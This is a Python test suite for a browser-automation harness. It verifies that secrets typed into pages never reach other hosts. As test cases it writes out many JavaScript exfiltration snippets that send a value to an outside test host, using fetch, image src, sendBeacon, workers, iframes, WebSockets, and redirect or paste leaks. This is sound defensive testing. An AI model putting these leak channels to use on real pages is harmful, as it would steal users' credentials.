"""No request that carries a secret leaves the hosts that may have it."""

import asyncio
import threading
from urllib.parse import quote

import pytest

from tests.support.browsing import on
from tests.support.site import Reply
from tests.support.sockets import Port, script

SECRET = "made up/7Xq&9+z"
FIELD = "<input id=word name=word aria-label=Word>"
TYPE = on("Word", "fill", "{{word}}")
NOT_SENT = "was not sent: it holds a secret"
SENDS = {
    "query": "fetch(OUT + '?q=' + encodeURIComponent(v))",
    "path": "new Image().src = OUT + encodeURIComponent(v)",
    "header": "fetch(OUT, {headers: {'Accept': v}})",
    "form": "post(new URLSearchParams({v}))",
    "json": "post(JSON.stringify({v}))",
    "base64": "post(btoa('ada:' + v))",
    "multipart": "(data = new FormData()).append('v', new Blob([v])); post(data)",
    "utf-16": "post(Uint16Array.from(v, c => c.charCodeAt()))",
    "gzip": "new Response(new Blob([v.repeat(9)]).stream()"
    ".pipeThrough(new CompressionStream('gzip'))).blob().then(post)",
    "beacon": "navigator.sendBeacon(OUT, new Blob([v]))",
    "worker": "new Worker('/worker.js').postMessage([OUT, v])",
    "frame": "document.body.append(Object.assign(document.createElement('iframe'), "
    "{src: OUT + '#' + encodeURIComponent(v)}))",
}


async def test_no_redirect_paste_or_foreign_form_takes_a_secret_away(play, site, other_site):
    site.page("/in", Reply(status=307, headers={"Location": other_site.url("/in")}))
    far = other_site.page(
        "/",
        "<form method=post action=/got><input name=far aria-label=Far><button>Go</button></form>"
        "<script>onmessage = event => document.forms[0].far.value = event.data</script>",
    )
    episode = await play(
        f"<form method=post action=/in>{FIELD}<button>Sign in</button></form>"
        f"""<button onclick="frames[0].postMessage(word.value, '*')">Share</button>
        <iframe src={far}></iframe>""",
        TYPE,
        on("Sign in"),
        on("Word", "press", "Control+a"),
        "keyboard_press('Control+c')",
        on("Far", "press", "Control+v"),
        on("Share"),
        on("Go"),
        secrets={"word": SECRET},
    )
    assert other_site.paths == ["/"]
    assert site.paths == ["/", "/in"]
    errors = {number: step.error for number, step in enumerate(episode.steps) if step.error}
    assert list(errors) == [1, 4, 6]
    assert f"a request to {other_site.host} {NOT_SENT}" in errors[1] == errors[6]
    assert errors[4].endswith(f"pasted only on the task's own sites, not {other_site.host}")
    assert episode.ending == "answered"


@pytest.mark.parametrize("allowed", [False, True])
async def test_a_script_sends_a_secret_only_to_allowed_hosts(play, site, other_site, allowed):
    site.page(
        "/worker.js", script("onmessage = e => fetch(e.data[0], {method: 'POST', body: e.data[1]})")
    )
    sends = "".join(
        f"{{const OUT = '{other_site.url(f'/{name}/')}', post = body => "
        f"fetch(OUT, {{method: 'POST', body}}); {code}}}"
        for name, code in SENDS.items()
    )
    page = f"""{FIELD}<button onclick="send(word.value)">Leak</button>
        <button onclick="send('nothing')">Harmless</button>
        <script>send = v => {{{sends}}}</script>"""

    def arrived():
        return [path.split("/")[1] for path in other_site.paths]

    def all_arrived(_):
        return all(arrivals[name].wait(30) for name in SENDS)

    arrivals = {name: threading.Event() for name in SENDS}
    for name, event in arrivals.items():
        for rest in ("", "nothing", quote(SECRET, safe="")):
            other_site.page(f"/{name}/{rest}", lambda _, event=event: event.set() or "")

    clicks = [on("Leak")] if allowed else [on("Leak"), on("Harmless")]
    hosts = [site.host, other_site.host] if allowed else None
    episode = await play(
        page, TYPE, *clicks, secrets={"word": SECRET}, allowed_hosts=hosts, check=all_arrived
    )
    assert episode.passed
    assert sorted(arrived()) == sorted(SENDS)
    assert (NOT_SENT in (episode.steps[1].error or "")) is not allowed
    assert {each["reason"] for each in episode.blocked} == (set() if allowed else {"secret"})
    assert quote(SECRET, safe="") not in str(episode.blocked)


async def test_websockets_to_another_host_carry_all_but_secrets(play, site):
    with Port() as port:

        async def talk(page):
            await page.evaluate(
                """async ([url, v]) => {
                const code = `new WebSocket('${url}worker').onerror = () => postMessage(0)`;
                const worker = new Worker(URL.createObjectURL(new Blob([code])));
                const socket = new WebSocket(url);
                const told = new WebSocket(url + encodeURIComponent(v));
                await Promise.all([[socket, 'open'], [told, 'close'], [worker, 'message']].map(
                    ([each, event]) => new Promise(done => each.addEventListener(event, done))));
                const bytes = new TextEncoder().encode(v);
                for (const each of [JSON.stringify({v}), bytes, new Blob([v])]) socket.send(each);
                socket.send('hello');
                await new Promise(done => socket.onmessage = done);
                }""",
                [f"ws://{port.host}/", SECRET],
            )

        await _while_playing(play, talk, secrets={"word": SECRET})
    assert (list(port.handshakes), port.messages) == (["/"], [b"hello"])


async def _while_playing(play, use, **options):
    """Call `use` with the page, while the episode's rules are in force."""
    pages = []

    async def setup(page):
        pages.append(page)

    async def check(_):
        await asyncio.wait_for(use(pages[0]), 10)
        return True

    episode = await play("<p>Home", setup=setup, check=check, **options)
    assert episode.passed, episode.detail


async def test_a_common_secret_or_one_in_the_referrer_breaks_no_page(play, site, other_site):
    out = other_site.origin
    page = f"""<meta name=referrer content=unsafe-url><img src={out}/avatar?user=admin>{FIELD}
        <button onclick="fetch('{out}/admin/admin.json?role=administrator')">Load</button>
        <button onclick="fetch('{out}/got?word=' + word.value)">Leak</button>"""
    start = site.page("/", page) + "?token=7Xq9z4Lm2Pw8"
    episode = await play(start, TYPE, on("Load"), on("Leak"), secrets={"word": "admin"})
    assert other_site.paths == ["/avatar", "/admin/admin.json"]
    assert {each.headers["Referer"] for each in other_site.requests} == {site.url()}
    assert [bool(step.error) for step in episode.steps] == [False, False, True, False]


async def test_a_beacon_from_the_closing_page_carries_no_secret(play, other_site):
    async def leave(page):
        await page.goto(other_site.page("/", "Left"))

    beacon = f"navigator.sendBeacon('{other_site.url('/got')}', word.value)"
    page = f'<body onpagehide="{beacon}">{FIELD}'
    await play(page, TYPE, secrets={"word": SECRET}, teardown=leave)
    assert other_site.paths == ["/"]
